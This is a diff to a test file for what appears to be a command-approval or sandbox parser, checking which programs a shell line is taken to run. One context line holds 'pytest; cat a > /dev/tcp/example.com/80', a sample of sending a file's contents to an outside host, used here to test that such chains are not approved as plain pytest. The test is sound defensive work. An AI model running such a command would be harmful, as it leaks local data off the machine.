@@ -121,6 +121,7 @@ def test_an_approval_is_remembered_by_program(context):
 
 
 def test_in_the_sandbox_the_files_that_it_names_do_not_matter(context):
-    assert programs_of("cd ../api && pytest > a", context, is_confined=True) == ("pytest",)
+    for line in ("cd ../api && pytest > a", "cd ../dev/api && pytest > a"):
+        assert programs_of(line, context, is_confined=True) == ("pytest",)
     for line in ("pytest; cat a > /dev/tcp/example.com/80", "PATH=bin pytest"):
         assert programs_of(line, context, is_confined=True) == (line,)
